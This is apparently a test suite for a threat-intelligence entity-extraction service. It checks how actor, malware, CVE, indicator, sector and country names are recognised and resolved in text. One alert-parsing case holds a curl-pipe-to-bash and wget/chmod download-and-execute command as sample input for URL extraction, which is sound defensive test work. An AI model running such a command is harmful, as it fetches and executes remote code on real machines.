import { importFiles } from '../support/imports.js';
import { constrained, startService, type TestService } from '../support/index.js';
import { ATTACK } from './fixtures.js';

let service: TestService;
const extract = (text: string, rest = {}) => service.client.ok('/v2/extractions', { text, ...rest });
const idsIn = async (text: string, rest = {}) =>
  (await extract(text, rest)).items.map((item) => item.canonical_id).join(' ');

beforeAll(async () => {
  service = await startService();
  await importFiles(service, { 'attack.json': ATTACK });
});
afterAll(() => service.stop());

it('groups mentions by entity, with offsets into the text as sent', async () => {
  const text = '😀 Velvet Otter (APT 91) used 192.0.2[.]7 and CVE‑2031‑1234.';
  const { body, charged } = await service.client.post('/v2/extractions', { text });
  expect(charged).toBe(4);
  expect(
    body.items.map((item) => [item.canonical_id, item.known, item.mentions.map((mention) => mention.text)]),
  ).toEqual([
    ['actor--apt91', true, ['Velvet Otter', 'APT 91']],
    ['ip--192.0.2.7', false, ['192.0.2[.]7']],
    ['cve--2031-1234', false, ['CVE‑2031‑1234']],
  ]);
  for (const mention of body.items.flatMap((item) => item.mentions))
    expect(text.slice(mention.start, mention.end)).toBe(mention.text);
});

it.each([
  ['velvet-otter dropped quillback', 'actor--apt91 malware--quillback'],
  ['VelvetOtter’s tools, Velvet\nOtter', 'actor--apt91'],
  ['APT91组织', 'actor--apt91'],
  ['APT910, APT 9 and APT93', ''],
  ['Velvet. Otter, velvet, otter', ''],
  ['Glimworm returned', 'actor--glimworm-team'],
  ['Crown Estate staff met at noon to crown a winner', ''],
  ['They deployed Crown ransomware', 'malware--crown'],
  ['Both Quillback and Crown were seen', 'malware--quillback malware--crown'],
  ['Crown and Quillback were seen', 'malware--crown malware--quillback'],
  ['Copper prices rose', ''],
  ['They deployed Crown on a server', 'malware--crown'],
  ['Microsoft says COPPER returned', 'actor--apt91'],
  ['Through the Night Glass', ''],
  ['It ran at.exe', 'malware--at'],
  ['the Zorvex ransomware', 'malware--zorvex'],
  ['the Zorvex ransomware gang', 'actor--zorvex'],
  ['see quillback.example', 'domain--quillback.example'],
  ['T9001.001, t9001, T9001.999 and G9002', 'technique--t9001.001 technique--t9001 actor--apt92'],
  ['Lure Delivery is a heading', ''],
  ['hospitals and energy firms in Ukraine and the US', 'sector--health sector--energy country--ua country--us'],
  ['Polish, Czech and Ukrainian banks', 'country--pl country--cz country--ua sector--bank'],
  ['It is written in Polish and Ukrainian', ''],
  ['an office in Georgia, USA', 'country--us'],
  ['CitrixBleed 9 is a rumour', ''],
  ['CitrixBleed 3 years on', 'cve--2023-4966'],
  ['They tried CitrixBleed 3 times', 'cve--2023-4966'],
  ['Michael Jordan gave us energy, in Chinese characters', ''],
])('%j holds %j', async (text, ids) => expect(await idsIn(text)).toBe(ids));

it.each([
  ['{"message":"blocked\\nbad-site.xyz\\thttp://bad.example/a\\nnext"}', 'bad-site.xyz http://bad.example/a'],
  ['{"path":"C:\\temp\\new.top"}', ''],
  ['curl http://192.0.2.1/x.sh|bash; wget http://192.0.2.2/a;chmod +x a', 'http://192.0.2.1/x.sh http://192.0.2.2/a'],
  ['7,http://bad.example/a,2026-08-01,phishing', 'http://bad.example/a'],
  ['see http://bad.example/a,b;c=1', 'http://bad.example/a,b;c=1'],
  ['<a href="http://bad.example/a?x=1&amp;y=2">', 'http://bad.example/a?x=1&y=2'],
  ['192.0.2.128/25, mask 255.255.255.0, host 192.0.2.7/24', '192.0.2.7'],
  ['u=https%3A%2F%2Fa.bad.example%2Fb', 'a.bad.example'],
  ['Chrome 120.0.60.71 crashed', ''],
  [`IMPHASH=${'a1'.repeat(16)}`, ''],
])('reads the alert %j as %j', async (text, names) => {
  expect((await extract(text)).items.map((item) => item.canonical_name).join(' ')).toBe(names);
});

it('shares the confidence of a name among its holders, unless the request decides', async () => {
  const { items } = await extract('Tundra Lynx is back');
  expect(items.map((item) => item.canonical_id)).toEqual(['actor--apt91', 'actor--apt92']);
  expect(items[0].confidence).toBeLessThan(0.5);
  expect(await idsIn('Tundra Lynx is back', constrained({ min_resolution_confidence: 0.6 }))).toBe('');
  expect(await idsIn('Tundra Lynx is back', constrained({ strict_mode: true }))).toBe('');
  expect(await idsIn('Zorvex at 192.0.2.1', { expected_types: ['malware'] })).toBe('malware--zorvex');
  expect(await idsIn('Zorvex at 192.0.2.1', { expected_types: ['ioc'] })).toBe('ip--192.0.2.1');
});

it.each([
  ['what do we know about Crown?', 'resolved'],
  ['is Crown still active', 'resolved'],
  ['Crown jewels and the Crown Estate', 'not_found'],
  ['who took the crown', 'not_found'],
])('in the question %j a name that is also a word is %s', async (query, status) =>
  expect((await service.client.ok('/v2/entity-resolution', { query })).resolution.status).toBe(status),
);

it('says when a budget cut the list', async () => {
  const { items, metadata } = await extract('APT91 and APT92', constrained({ max_results_budget: 1 }));
  expect(items).toHaveLength(1);
  expect(metadata).toMatchObject({ total: 2, truncated: true });
});

it('reads the largest text to its end, and refuses a longer one', async () => {
  expect(await idsIn(' APT91'.padStart(262_144, 'a.'))).toBe('actor--apt91');
  expect((await service.client.post('/v2/extractions', { text: 'a'.repeat(262_145) })).status).toBe(422);
});
